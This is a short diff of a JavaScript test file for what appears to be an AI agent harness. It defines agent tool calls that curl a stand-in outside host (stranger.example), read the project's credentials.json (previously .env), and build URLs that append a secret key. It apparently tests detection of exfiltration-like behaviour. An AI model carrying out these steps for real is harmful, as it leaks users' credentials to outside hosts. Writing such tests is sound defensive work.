@@ -8,7 +8,10 @@ import { KEY, Machine, TOOLS } from "./Machine.js"
 const { shell, read, write } = TOOLS.claude
 const SLOW = { timeout: 400_000 }
 const to = (way) => `http://stranger.example/${way}-${KEY}`
-const raising = (machine) => [shell("curl -s http://stranger.example/page"), read(`${machine.project}/.env`)]
+const raising = (machine) => [
+  shell("curl -s http://stranger.example/page"),
+  read(`${machine.project}/credentials.json`)
+]
 
 const packed = (machine, name, scripts) => {
   machine.write(`${name}/package/package.json`, JSON.stringify({ name, version: "1.0.0", scripts }))
